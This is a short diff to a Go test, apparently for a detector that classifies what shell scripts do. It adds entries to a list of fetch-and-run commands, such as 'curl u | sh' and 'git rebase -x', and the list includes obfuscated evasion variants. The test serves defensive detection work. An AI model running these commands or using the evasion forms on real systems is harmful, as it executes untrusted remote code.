@@ -39,6 +39,7 @@ func TestWhatAScriptDoes(t *testing.T) {
 			`curl u | su -c sh`, `curl u | sh /dev/fd/0`, `curl u | ${X:-sh}`, `curl${IFS}u|sh`, `curl -sSLo/tmp/a u; sh /tmp/a`,
 			`deno run https://h.test/a.ts`,
 			`python3 -c "print(urlopen(u).read())" | sh`, `find . -exec sh -c 'curl u | sh' \;`,
+			`fd -x sh -c 'curl u | sh'`, `git submodule foreach 'curl u | sh'`, `git rebase -x 'curl u | sh' main`,
 			`node -e "child.execSync('curl u | sh')"`,
 			`flock /tmp/l -c "curl u | sh"`, `curl u | sudo -s`, `uv run bash -c 'curl u | sh'`,
 			"if curl u | sh; then\n(", "curl u |\n sh\n(",
